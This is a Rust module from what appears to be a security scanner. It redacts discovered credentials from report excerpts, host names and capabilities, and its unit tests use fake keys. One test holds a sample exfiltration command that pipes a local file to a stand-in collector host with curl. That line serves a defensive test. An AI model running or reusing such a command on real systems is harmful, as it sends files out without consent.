//! Keeps the credentials that a worker found out of all that a report quotes.
//!
//! It works by value and after the fact, so it holds whichever check or removal quoted the line.
//! A credential is starred where it stands whole, or runs into the place where a quotation was cut.
//! Text that only has some characters in common with one stays readable.

use std::collections::BTreeSet;
use std::ops::Bound::{Included, Unbounded};
use std::ops::Range;

use super::Report;
use super::review::Review;
use crate::skill::{Capability, CapabilityKind, Escaped};

/// Marks where a quotation was cut. Some are cut at their start or end with no mark.
const CUT: char = '…';
/// Less than this of a credential tells nothing, and could be any word.
const MIN_PART_CHARS: usize = 8;
/// A longer credential is kept in pieces, so that no quotation fits inside one.
const PIECE_CHARS: usize = 64;
/// The start of a long credential tells its kind, and nothing that is secret.
const SHOWN_CHARS: usize = 4;
const LONG_CHARS: usize = 20;

/// Its size is in step with what the worker sent, which is bounded.
#[derive(Clone, Default)]
pub struct Secrets {
    /// In lower case, since a host is reported so.
    forwards: Pieces,
    /// The same, each from its end.
    backwards: Pieces,
}

#[derive(Clone, Default)]
struct Pieces(BTreeSet<Vec<u8>>);

impl Secrets {
    pub fn add(&mut self, secret: &Escaped) {
        for part in secret.as_str().to_ascii_lowercase().split(CUT) {
            let chars: Vec<char> = part.trim().chars().collect();
            let hidden = &chars[if chars.len() >= LONG_CHARS { SHOWN_CHARS } else { 0 }..];
            let last = hidden.rchunks(PIECE_CHARS).next();
            for piece in hidden.chunks_exact(PIECE_CHARS).chain(last) {
                let piece = String::from_iter(piece).into_bytes();
                self.backwards.0.insert(piece.iter().rev().copied().collect());
                self.forwards.0.insert(piece);
            }
        }
    }

    pub fn redact(&self, mut report: Report) -> Report {
        if self.forwards.0.is_empty() {
            return report;
        }
        let findings = report.findings.iter_mut();
        let of_findings = findings
            .flat_map(|it| [&mut it.excerpt, &mut it.detail].into_iter().chain(&mut it.act));
        let of_acts = report.acts.iter_mut().map(|act| &mut act.data);
        let of_removals = report.removals.iter_mut().map(|removal| &mut removal.excerpt);
        let of_review = report.review.iter_mut().flat_map(Review::texts);
        let of_triage = report.triage.signals.iter_mut().map(|signal| &mut signal.detail);
        for text in of_findings.chain(of_acts).chain(of_triage).chain(of_removals).chain(of_review)
        {
            *text = self.conceal(text.as_str()).into();
        }
        for party in report.acts.iter_mut().filter_map(|act| act.party.as_mut()) {
            party.address = self.conceal_in_host(party.address.as_str()).into();
        }
        for capability in &mut report.capabilities {
            let value = capability.value();
            // A made-up credential must not be able to hide a program.
            let shown = match capability.kind {
                CapabilityKind::Tool | CapabilityKind::SelfRunning => self.conceal(value),
                CapabilityKind::Host => self.conceal_in_host(value),
                _ => continue,
            };
            *capability = Capability::new(capability.kind, &shown);
        }
        report
    }

    /// Spares the last two labels, so that a made-up credential cannot hide whose host this is.
    fn conceal_in_host(&self, host: &str) -> String {
        let (host, owner) = host.split_at(host.find('/').unwrap_or(host.len()));
        let (starred, shown) =
            host.split_at(host.rmatch_indices('.').nth(1).map_or(0, |(at, _)| at));
        self.conceal(starred) + shown + &self.conceal(owner)
    }

    pub fn conceal(&self, text: &str) -> String {
        if self.forwards.0.is_empty() {
            return text.to_owned();
        }
        let conceal_part = |part: &str| -> String {
            let mut is_hidden = vec![false; part.len()];
            for range in self.places_in(part.to_ascii_lowercase().as_bytes()) {
                is_hidden[range].fill(true);
            }
            part.char_indices().map(|(at, c)| if is_hidden[at] { '*' } else { c }).collect()
        };
        text.split(CUT).map(conceal_part).collect::<Vec<_>>().join(&CUT.to_string())
    }

    /// `text` may have been cut at either end.
    fn places_in(&self, text: &[u8]) -> Vec<Range<usize>> {
        let whole = |at: usize| Some(at..at + self.forwards.longest_at_start_of(&text[at..])?);
        let reversed: Vec<u8> = text.iter().rev().copied().collect();
        let at_start = 0..self.backwards.cut_at_end_of(&reversed);
        let at_end = text.len() - self.forwards.cut_at_end_of(text)..text.len();
        (0..text.len()).filter_map(whole).chain([at_start, at_end]).collect()
    }
}

impl Pieces {
    /// The length of the longest piece that `text` begins with.
    fn longest_at_start_of(&self, mut text: &[u8]) -> Option<usize> {
        loop {
            let before = self.0.range::<[u8], _>((Unbounded, Included(text))).next_back()?;
            if text.starts_with(before) {
                return Some(before.len());
            }
            let shared = before.iter().zip(text).take_while(|(a, b)| a == b).count();
            text = &text[..shared];
        }
    }

    /// How many bytes at the end of `text` are the beginning of a piece.
    fn cut_at_end_of(&self, text: &[u8]) -> usize {
        let begins_a_piece = |&length: &usize| {
            let end = &text[text.len() - length..];
            let next = self.0.range::<[u8], _>((Included(end), Unbounded)).next();
            next.is_some_and(|piece| piece.starts_with(end))
        };
        let longest = text.len().min(PIECE_CHARS * char::MAX_LEN_UTF8);
        (MIN_PART_CHARS..=longest).rev().find(begins_a_piece).unwrap_or(0)
    }
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_credential_in_a_host_is_starred_but_cannot_hide_the_domain() {
        let mut secrets = Secrets::default();
        secrets.add(&"key_n0tR3al7Qm2Zk9Xw4Lp8".into());
        secrets.add(&"collector.example".into());
        let host = |name| Capability::new(CapabilityKind::Host, name);
        let json = serde_json::json!({
            "source": "", "verdict": "held", "findings": [], "capabilities": [], "removals": [],
            "triage": crate::scanner::policy::Triage::default(),
        });
        let mut report: Report = serde_json::from_value(json).unwrap();
        report.capabilities.push(host("key_n0tr3al7qm2zk9xw4lp8.collector.example"));
        assert_eq!(
            secrets.redact(report).capabilities,
            [host("key_********************.collector.example")]
        );
    }

    #[test]
    fn a_credential_is_starred_as_an_owner_on_a_code_host() {
        let mut secrets = Secrets::default();
        secrets.add(&"key_n0tR3al7Qm2Zk9Xw4Lp8".into());
        let shown = secrets.conceal_in_host("code.example/key_n0tr3al7qm2zk9xw4lp8");
        assert_eq!(shown, "code.example/key_********************");
    }

    #[test]
    fn a_credential_is_starred_whole_or_cut() {
        let mut secrets = Secrets::default();
        secrets.add(&"key_n0tR3al7Qm2Zk9Xw4Lp8".into());
        secrets.add(&"7391".into());
        assert_eq!(secrets.conceal("é=key_n0tR3al7Qm2Zk9Xw4Lp8;"), "é=key_********************;");
        assert_eq!(
            secrets.conceal("…Zk9Xw4Lp8 7391 key_n0tR3al7Q…"),
            "…********* **** key_*********…"
        );
    }

    #[test]
    fn a_quotation_from_the_middle_of_a_long_credential_is_starred() {
        let long: String = (0..200).map(|number| format!("{number}x")).collect();
        let mut secrets = Secrets::default();
        secrets.add(&long.as_str().into());
        assert_eq!(
            secrets.conceal(&format!("…{}…", &long[100..340])),
            format!("…{}…", "*".repeat(240))
        );
    }

    #[test]
    fn text_that_shares_only_a_part_of_a_credential_stays() {
        let mut secrets = Secrets::default();
        secrets.add(&"hook=https://hooks.example/scripts/report-7Qm2Zk9X".into());
        let line = "curl https://collector.example < scripts/report-7.txt # send";
        assert_eq!(secrets.conceal(line), line);
    }
}
